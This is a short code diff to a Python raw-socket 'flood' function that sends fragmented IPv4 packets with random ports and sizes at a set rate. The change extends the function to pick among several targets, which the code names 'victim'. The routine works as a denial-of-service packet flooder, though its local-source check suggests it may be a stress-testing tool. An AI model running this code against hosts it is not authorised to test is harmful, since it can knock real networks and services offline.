@@ -37,16 +37,18 @@ def flood(kind, sources, target, ports, source_ports, sizes, count, rate, option
     for source in sources:  # binding fails for an address that is not this host's
         with socket.socket() as proof:
             proof.bind((source, 0))
+    targets = [target] if isinstance(target, str) else target
     wire = socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_RAW)
     began = time.monotonic()
     for sent in range(count):
-        addresses = socket.inet_aton(random.choice(sources)) + socket.inet_aton(target)
+        victim = random.choice(targets)
+        addresses = socket.inet_aton(random.choice(sources)) + socket.inet_aton(victim)
         source_port, port, size = (random.randint(*span) for span in (source_ports, ports, sizes))
         protocol, body = transport(kind, addresses, source_port, port, size, options)
         for start in range(0, len(body), FRAGMENT):
             piece = start // 8 | 0x2000 * (start + FRAGMENT < len(body))
             header = struct.pack("!B3xHHBB2x", 0x45, sent % 0xFFFF + 1, piece, 64, protocol)
-            wire.sendto(header + addresses + body[start : start + FRAGMENT], (target, 0))
+            wire.sendto(header + addresses + body[start : start + FRAGMENT], (victim, 0))
         if (early := began + sent / rate - time.monotonic()) > 0.002:
             time.sleep(early)
 
